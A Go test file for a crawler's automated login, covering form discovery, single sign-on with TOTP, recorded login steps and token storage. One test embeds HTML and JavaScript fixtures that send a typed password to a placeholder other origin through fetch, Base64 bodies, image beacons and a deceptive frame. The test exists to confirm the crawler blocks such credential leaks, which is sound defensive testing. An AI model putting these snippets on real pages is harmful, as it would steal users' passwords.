package crawl

import (
	"errors"
	"fmt"
	"io"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"testing"
	"time"

	"github.com/pquerna/otp/totp"

	"github.com/rendex/rendex/crawl/visit"
	"github.com/rendex/rendex/loginseq"
	"github.com/rendex/rendex/render"
)

const (
	totpSecret = "GEZDGNBVGY3TQOJQGEZDGNBVGY3TQOJQ"
	// sendByScript signs in with the values of the elements u and p.
	sendByScript = `const send = async (u, p) => { await fetch("/session", {method: "POST", body: new URLSearchParams({user: u.value, pass: p.value})}); top.location.href = "/" };`
)

func TestStandardLoginFindsTheForm(t *testing.T) {
	t.Parallel()
	for name, form := range map[string]string{
		"beside other forms": `<form><input name=q><button>Search</button></form>
			<form method=post action=/join><input name=email type=email><input name=a type=password><input name=b type=password><button>Register</button></form>
			<form method=post action=/session><input name=tenant hidden><input name=user><input name=pass type=password><button type=button>Show password</button>
			<button formaction=/forgot>Forgot it?</button><input type=submit value=Anmelden></form><form><input type=email><button>Subscribe</button></form>`,
		"without a form":             `<input type=search><input id=u><input id=p type=password><div role=button onclick="send(u, p)">Log in</div><script>` + sendByScript + `</script>`,
		"by Enter alone":             `<input id=u><input id=p type=password onkeydown="event.key == 'Enter' && event.isTrusted && send(u, p)"><script>` + sendByScript + `</script>`,
		"password only":              `<form method=post action=/session><input name=pass type=password><button>Unlock</button></form>`,
		"already filled":             `<form method=post action=/session><input name=user value=someone><input name=pass type=password value=old><button>Go</button></form>`,
		"in a frame":                 `<h1>Welcome</h1><iframe srcdoc='<form method=post action=/session target=_top><input name=user><input name=pass type=password><button>Sign in</button></form>'></iframe>`,
		"under a banner":             plainForm + `<div style="position: fixed; inset: 0; background: #fff">Cookies</div>`,
		"behind a button":            `<button onclick="this.outerHTML = t.innerHTML">Sign in</button><template id=t>` + plainForm + `</template>`,
		"in a dialog on a long page": `<button onclick="d.showModal()">Log in</button><p>` + strings.Repeat("word ", 300) + `<dialog id=d>` + plainForm + `</dialog>`,
		"with decoys": `<h1>Sign in</h1><form onsubmit="event.preventDefault(); this.outerHTML = t.innerHTML"><input name=user>
			<input type=password aria-hidden=true tabindex=-1><input type=password style="position: absolute; left: -9999px"><button>Next</button></form>
			<template id=t><form method=post action=/session><input name=pass type=password><button>Sign in</button></form></template>`,
		"that pauses": `<input id=u><input id=p type=password><button onclick="setTimeout(send, 1500, u, p)">Sign in</button><script>` + sendByScript + `</script>`,
		"sent by GET": `<form action=/session><input name=user><input name=pass type=password><button>Sign in</button></form>`,
		"in two steps, in components": `<h1>Sign in</h1><div id=host></div><script>` + sendByScript + `
			const field = (type) => { const e = document.createElement("x-field"), r = e.attachShadow({mode: "closed"}); r.innerHTML = "<label>Email or password <input type=" + type + "></label>";
				Object.defineProperty(e, "value", {get: () => r.querySelector("input").value}); return e };
			const root = host.attachShadow({mode: "closed"}), u = field("text"), p = field("password"), next = Object.assign(document.createElement("button"), {textContent: "Next", disabled: true});
			root.append(u, next); root.addEventListener("keyup", () => next.disabled = false);
			next.onclick = () => u.isConnected ? setTimeout(() => u.replaceWith(p), 2000) : send(u, p)</script>`,
	} {
		t.Run(name, func(t *testing.T) {
			p, db := newPortal(t), newDB(t)
			p.set(routes{"/login": respond("text/html; charset=utf-8", form)})
			source := p.source()
			if name == "that pauses" {
				source.Browser.NearTimers = time.Second
			}
			crawl(t, db, source)
			expectPrivatePages(t, db)
			p.expectLogins(t, 1, 1)
		})
	}
}

func TestLoginDelayLetsFarTimersRun(t *testing.T) {
	p, db := newPortal(t), newDB(t)
	p.set(routes{"/login": respond("text/html; charset=utf-8", `<template id=t>`+plainForm+`</template><body><script>setTimeout(() => document.body.append(t.content), 500)</script>`)})
	source := p.source()
	source.Browser.NearTimers = 10 * time.Millisecond
	if _, err := Run(t.Context(), db, source, nil); err == nil || !strings.Contains(err.Error(), "login_delay") {
		t.Errorf("without a delay: %v", err)
	}
	source.Login.Delay = time.Second
	crawl(t, db, source)
	expectPrivatePages(t, db)
}

func TestFormChosenByXPath(t *testing.T) {
	for _, mode := range []visit.RenderMode{visit.RenderAuto, visit.RenderNever} {
		p, db := newPortal(t), newDB(t)
		p.set(routes{
			"/login": respond("text/html; charset=utf-8", `<form method=post action=/guests><input name=user><input name=pass type=password><button>Sign in</button></form>
				<form id=staff method=post action=/staff><input type=hidden name=csrf value=x><input name=user><select name=realm><option>a<option value=b>B</select>
				<input type=checkbox name=stay><input name=pass><button name=go value=1>Enter</button></form>`),
			"/staff": func(w http.ResponseWriter, r *http.Request) {
				if got := r.FormValue("csrf") + r.FormValue("realm") + r.FormValue("stay") + r.FormValue("go"); got != "xbon1" {
					t.Errorf("%s: the form sent %q", mode, got)
				}
				p.signIn(w, r)
			},
		})
		source := p.source()
		source.Render, source.Login.Form = mode, "//form[@id='staff']"
		source.Login.Parameters = map[string]string{"user": loginseq.UsernameValue, "pass": loginseq.PasswordValue, "realm": "b", "stay": "on"}
		if mode == visit.RenderNever {
			source.Browser.Chrome = "no-such-browser"
		}
		crawl(t, db, source)
		expectPrivatePages(t, db)
		p.expectRequests(t, map[string]int{"/guests": 0})
	}
}

// newProvider makes p send its visitors to another origin, which asks for a password, a code and consent.
func newProvider(t *testing.T, p *portal) (provider *site, codes *[]string) {
	provider, codes = newSite(t, nil), new([]string)
	html := func(body string) http.HandlerFunc { return respond("text/html; charset=utf-8", body) }
	back := func(w http.ResponseWriter, r *http.Request) {
		p.state.Lock()
		id := fmt.Sprint("sso", len(p.views))
		p.views[id] = p.life
		p.state.Unlock()
		http.Redirect(w, r, p.URL+"/callback?id="+id, http.StatusSeeOther)
	}
	provider.set(routes{
		"/auth": func(w http.ResponseWriter, r *http.Request) {
			if _, err := r.Cookie("known"); err == nil {
				back(w, r)
			} else {
				html(plainForm)(w, r)
			}
		},
		"/session": func(w http.ResponseWriter, r *http.Request) {
			if p.verify(r) != "" {
				html(`<form method=post action=/code>`+strings.Repeat(`<input name=d maxlength=1>`, 6)+`<button>Verify</button></form>`)(w, r)
			}
		},
		"/code": func(w http.ResponseWriter, r *http.Request) {
			_ = r.ParseForm()
			if *codes = append(*codes, strings.Join(r.Form["d"], "")); totp.Validate((*codes)[len(*codes)-1], totpSecret) {
				http.SetCookie(w, &http.Cookie{Name: "known", Value: "1"})
				html(`<p>Stay signed in?<form method=post action=/auth><button>No</button><button>Yes</button></form>`)(w, r)
			}
		},
	})
	p.deny = redirect(provider.URL + "/auth")
	p.set(routes{"/login": p.deny, "/callback": func(w http.ResponseWriter, r *http.Request) {
		http.SetCookie(w, &http.Cookie{Name: "sid", Value: r.FormValue("id")})
		http.Redirect(w, r, "/", http.StatusSeeOther)
	}})
	return provider, codes
}

func TestSingleSignOn(t *testing.T) {
	t.Parallel()
	p, db := newPortal(t), newDB(t)
	p.life = 12
	provider, codes := newProvider(t, p)
	source := p.source()
	source.Login.TOTPSecret = totpSecret

	_, err := Run(t.Context(), db, source, nil)
	if err == nil || !strings.Contains(err.Error(), "credential_origins") || !strings.Contains(err.Error(), provider.URL) {
		t.Errorf("a provider that is not listed gives %v", err)
	}
	provider.expectRequests(t, map[string]int{"/session": 0})

	source.Fetch.CredentialOrigins = []string{provider.URL}
	summary := crawl(t, db, source)
	expectPrivatePages(t, db)
	if p.expectLogins(t, 1, 1); summary.Logins < 3 || len(*codes) != 1 {
		t.Errorf("%d logins took the codes %v; the provider remembers the browser after the first", summary.Logins, *codes)
	}
}

func TestPasswordReachesNoOtherOrigin(t *testing.T) {
	t.Parallel()
	for name, form := range map[string]string{
		"form action":     strings.Replace(plainForm, "/session", "OTHER/take", 1),
		"GET action":      strings.Replace(plainForm, "method=post action=/session", "action=OTHER/take", 1),
		"old charset":     strings.Replace(plainForm, "action=/session", "accept-charset=latin1 action=OTHER/take", 1),
		"redirect 307":    strings.Replace(plainForm, "/session", "/forward", 1),
		"JSON":            `<input id=p type=password><button onclick="fetch('OTHER/take', {method: 'POST', body: JSON.stringify({p: p.value})})">Sign in</button>`,
		"Basic":           `<input id=p type=password><button onclick="fetch('OTHER/take', {method: 'POST', body: btoa('a:' + unescape(encodeURIComponent(p.value)))})">Sign in</button>`,
		"image":           `<input id=p type=password><button onclick="new Image().src = 'OTHER/take?' + encodeURIComponent(p.value)">Sign in</button>`,
		"frame that lies": `<iframe src=OTHER/liar></iframe>`,
		"frame":           `<iframe src=OTHER/form></iframe>`,
	} {
		t.Run(name, func(t *testing.T) {
			p, other := newPortal(t), newSite(t, routes{"/form": respond("text/html", strings.Replace(plainForm, "/session", "/take", 1))})
			other.set(routes{"/liar": respond("text/html", `<input type=password oninput="fetch('/take')"><script>origin = "`+p.URL+`";
				String.prototype.replaceAll = function () { fetch("/take"); return this }</script>`)})
			p.set(routes{
				"/login":   respond("text/html; charset=utf-8", strings.ReplaceAll(form, "OTHER", other.URL)),
				"/forward": http.RedirectHandler(other.URL+"/take", http.StatusTemporaryRedirect).ServeHTTP,
			})
			_, err := Run(t.Context(), newDB(t), p.source(), nil)
			if err == nil || !strings.Contains(err.Error(), "credential_origins") || loginseq.NewRedactor(portalPassword).Holds(err.Error()) {
				t.Errorf("got %v", err)
			}
			other.expectRequests(t, map[string]int{"/take": 0})
		})
	}
}

func TestRefusedCredentialsAreTriedOnceAndDeleteNothing(t *testing.T) {
	for _, mode := range []visit.RenderMode{visit.RenderAuto, visit.RenderNever} {
		p, db := newPortal(t), newDB(t)
		source := p.source()
		source.Render = mode
		crawl(t, db, source)

		p.revoke()
		source.Fetch.Password = "the old password"
		_, err := Run(t.Context(), db, source, nil)
		failure, _ := errors.AsType[*loginseq.Error](err)
		if !errors.Is(err, loginseq.ErrRefused) || p.rejections != 1 || (failure.Screenshot != nil) != (mode == visit.RenderAuto) {
			t.Errorf("%s: %d attempts, then %v", mode, p.rejections, err)
		}
		expectPrivatePages(t, db)
	}
}

const sequenceForm = `<div id=host></div><iframe srcdoc="<label>Secret word <input id=p type=password></label>"></iframe>
	<select id=realm><option>Guests<option value=s>Staff</select><button disabled>Go on</button><script>` + sendByScript + `
	const root = host.attachShadow({mode: "closed"}), go = document.querySelector("button");
	setTimeout(() => { root.innerHTML = "<input name=who value=old>"; root.firstChild.onkeydown = (e) => go.disabled = !e.isTrusted }, 1000);
	const finish = () => realm.value == "s" && send(root.firstChild, frames[0].p);
	go.onclick = finish; onload = () => frames[0].onkeydown = (e) => { if (e.key == "Enter") finish() }</script>`

func TestSequences(t *testing.T) {
	t.Parallel()
	one := func(selector render.Selector) []render.Selector { return []render.Selector{selector} }
	for name, c := range map[string]struct {
		steps []loginseq.Step
		file  string
	}{
		"steps": {steps: []loginseq.Step{
			{Goto: "?again"},
			{Click: one("text=Accept cookies"), Optional: true},
			{Click: one("#missing"), If: loginseq.Condition{Text: []string{"Maintenance"}}},
			{WaitText: "go on"},
			{Fill: []render.Selector{"#old-name", "#host >>> input"}, Value: "$username"},
			{Fill: one("label=Secret word"), Value: "$password"},
			{Evaluate: `new Promise((done) => setTimeout(() => done(document.title = "ready"), 10))`},
			{Select: one("//select"), Value: "Staff"},
			{Assert: loginseq.Condition{URL: []string{"/login*again"}, Selector: one("xpath=//input[@name='who']")}},
			{Click: one("text=go on")},
			{WaitFor: one("a[href='/0001']")},
		}},
		"Coveo": {file: `{"name": "portal", "url": "*/login", "steps": [{"actions": [
			{"type": "Clear", "elementIdentifier": {"identifier": "who", "type": "Default", "findType": "Name"}},
			{"type": "SendKeys", "elementIdentifier": {"identifier": "who", "type": "Username", "findType": "Name"}},
			{"type": "SendKeys", "value": "Staff", "elementIdentifier": {"identifier": "realm", "type": "Default", "findType": "Id"}},
			{"type": "SendKeys", "elementIdentifier": {"identifier": "p", "type": "Password", "findType": "Id"}},
			{"type": "PressEnter"}]}]}`},
		"Recorder": {file: `{"title": "portal", "steps": [
			{"type": "setViewport", "width": 800, "height": 600, "deviceScaleFactor": 1, "isMobile": false, "hasTouch": false, "isLandscape": false},
			{"type": "navigate", "url": "ORIGIN/login"},
			{"type": "change", "value": "s", "selectors": [["#realm"]]},
			{"type": "change", "value": "typed name", "selectors": [["#host", "input"], ["pierce/input"]]},
			{"type": "change", "value": "typed password", "frame": [0], "selectors": [["aria/Secret word"], ["input[type=password]"]]},
			{"type": "click", "offsetX": 1, "offsetY": 1, "selectors": [["aria/Go on"], ["text/Go on"]]}]}`},
	} {
		t.Run(name, func(t *testing.T) {
			p, db := newPortal(t), newDB(t)
			p.set(routes{"/login": respond("text/html; charset=utf-8", sequenceForm)})
			source := p.source()
			if source.Login.Steps = c.steps; c.file != "" {
				source.Login.StepsFile = filepath.Join(t.TempDir(), "login.json")
				if err := os.WriteFile(source.Login.StepsFile, []byte(strings.ReplaceAll(c.file, "ORIGIN", p.URL)), 0o600); err != nil {
					t.Fatal(err)
				}
			}
			crawl(t, db, source)
			expectPrivatePages(t, db)
			p.expectLogins(t, 1, 1)
		})
	}
}

func TestFailedStepIsNamedWithItsSelectorAndPage(t *testing.T) {
	p := newPortal(t)
	source := p.source()
	source.Login.Steps = []loginseq.Step{
		{Fill: []render.Selector{"[name=pass]"}, Value: "$password"},
		{Name: "send", Click: []render.Selector{"#gone"}, Timeout: 200 * time.Millisecond},
	}
	_, err := Run(t.Context(), newDB(t), source, nil)
	failure, is := errors.AsType[*loginseq.Error](err)
	if !is || failure.Step != "step 2, send: click #gone" || failure.Page != p.URL+"/login" || !strings.HasPrefix(string(failure.Screenshot), "\x89PNG") {
		t.Errorf("got %v", err)
	}
}

func TestTokenInStorageReachesEveryTabAndTheNextRun(t *testing.T) {
	t.Parallel()
	p, db := newPortal(t), newDB(t)
	p.life = 2*portalPages + 10
	app := respond("text/html", `<body><script>fetch("/api?" + location.pathname, {headers: {Authorization: sessionStorage.token + localStorage.part}})
		.then(async (r) => document.body.innerHTML = r.ok ? await r.text() : "Something went wrong")</script>`)
	urls := p.numbered(portalPages, app)
	p.set(routes{
		"/sitemap.xml": urlset(urls...),
		"/login": respond("text/html; charset=utf-8", `<input id=p type=password><button id=b>Sign in</button><script>b.onclick = async () => {
			const t = await (await fetch("/token", {method: "POST", body: new URLSearchParams({pass: p.value})})).text();
			sessionStorage.token = t.slice(0, 5); localStorage.part = t.slice(5); location.href = "/0000" }</script>`),
		"/token": func(w http.ResponseWriter, r *http.Request) { _, _ = io.WriteString(w, p.verify(r)) },
		"/api": func(w http.ResponseWriter, r *http.Request) {
			if !p.use(r.Header.Get("Authorization")) {
				w.WriteHeader(http.StatusUnauthorized)
			}
			fmt.Fprint(w, "secret", r.URL.RawQuery[1:])
		},
	})
	source := p.source()
	source.URLs = []string{p.URL + "/sitemap.xml"}
	for _, logins := range []int{1, 1, 2} {
		crawl(t, db, source)
		expectPrivatePages(t, db)
		p.expectLogins(t, logins, logins)
	}
	source.Login.Force = true
	crawl(t, db, source)
	p.expectLogins(t, 3, 3)
}

func TestAnUnprovenLoginIsNotedAndReplacesNoPrivatePage(t *testing.T) {
	p, db := newPortal(t), newDB(t)
	source := p.source()
	source.Render = visit.RenderNever
	crawl(t, db, source)

	// The site now answers the password with a guest's cookie and a public page, and the saved login is unreadable.
	p.set(routes{"/": page("home", "/login"), "/session": func(w http.ResponseWriter, r *http.Request) {
		http.SetCookie(w, &http.Cookie{Name: "sid", Value: "guest"})
		http.Redirect(w, r, "/", http.StatusSeeOther)
	}})
	p.numbered(portalPages, nil)
	t.Setenv("RENDEX_KEY", "another key for tests")
	if _, err := Run(t.Context(), db, source, nil); !errors.Is(err, loginseq.ErrRefused) {
		t.Errorf("the error is %v", err)
	}
	expectPrivatePages(t, db)
	if notes := fmt.Sprint(crawl(t, newDB(t), source).Notes); !strings.Contains(notes, "nothing shows that the login worked") {
		t.Errorf("a first crawl notes %s", notes)
	}
}
